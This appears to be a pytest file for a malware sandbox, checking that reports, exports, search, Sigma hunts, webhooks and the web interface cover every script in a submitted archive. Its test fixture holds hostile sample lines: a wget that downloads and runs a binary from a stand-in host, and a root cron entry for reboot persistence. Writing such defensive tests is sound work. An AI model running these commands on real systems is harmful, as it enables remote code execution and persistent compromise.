"""A task stands for all of its archive's members, and not only for the worst."""
import json
from contextlib import closing

import pytest

from appliance import wait_until
from browser import Page, Tab
from packing import zipped
from service import script

pytestmark = pytest.mark.any_engine
KIT = zipped({
    "worst.sh": script("wget -qO /var/tmp/.bot worst.test/bot; chmod +x /var/tmp/.bot; /var/tmp/.bot"),
    "second.sh": script("curl -so /dev/null second.test/; echo '@reboot root true' >/etc/cron.d/second"),
    "calm.sh": script("/bin/echo calm-word"),
    "README": b"Three scripts.\n"})
RULE = b"""title: Calm
level: medium
logsource: {product: linux, category: process_creation}
detection: {it: {CommandLine|contains: calm-word}, condition: it}
"""


def test_the_report_and_its_exports_have_every_member(appliance, tmp_path):
    run = appliance.detonate(appliance.file("kit.zip", KIT))
    assert run.report["sample"]["entry"] == "worst.sh"
    for name in "stix", "misp", "csv", "cuckoo":
        text = appliance.call("export", run.folder, "--format", name).stdout
        assert "worst.test" in text and "second.test" in text
        assert name == "csv" or "T1053.003" in text
    assert "Of the 3 members that were run, 2 are suspicious or malicious." in run.summary
    page = Page(run.folder / "report.html", tmp_path / "profile")
    assert "2 of 3 members run are bad" in page.texts
    links = {link for link in page.links if not link.startswith("#")}
    assert links == {"members/2/report.html", "members/3/report.html"}
    assert all((run.folder / link).exists() for link in links)


def test_search_hunts_webhooks_and_the_web_cover_every_member(service, receiver):
    number = service.start(**receiver.settings).submit(KIT, "kit.zip")
    assert service.wait(number)["verdict"] == "malicious"
    for term in "second.test", "T1053.003":
        assert service.found(f"/search?q={term}") == [number]
    assert service.get(f"/tasks/{number}/members/2/report")["sample"]["entry"] == "second.sh"
    assert service.api("GET", f"/tasks/{number}/members/9/report.html").status == 404

    hunt = service.api("POST", "/hunts", files=[("sigma", "calm.yml", RULE)], apply="true").json["id"]
    assert service.wait(hunt, "hunts")["changed"] == 1
    wait_until(lambda: len(receiver.calls) == 2)
    notices = {(notice := json.loads(body))["event"]: notice for _, _, body in receiver.calls}
    bad = {event: {member["path"] for member in notice["members"] if member["verdict"] != "clean"}
           for event, notice in notices.items()}
    assert bad == {"task.ended": {"worst.sh", "second.sh"}, "task.revised": {"worst.sh", "second.sh", "calm.sh"}}

    with closing(Tab(service.url, service.scratch / "profile")) as tab:
        tab.sign_in(service.token)
        tab.see("kit.zip")
        tab.use("kit.zip")
        tab.see_in_frame("3 of 3 members")
        tab.look("members")
        tab.in_frame("document.querySelector('a[href^=\"members/2\"]').click()")
        tab.see_in_frame("about its member second.sh")
        tab.look("member")
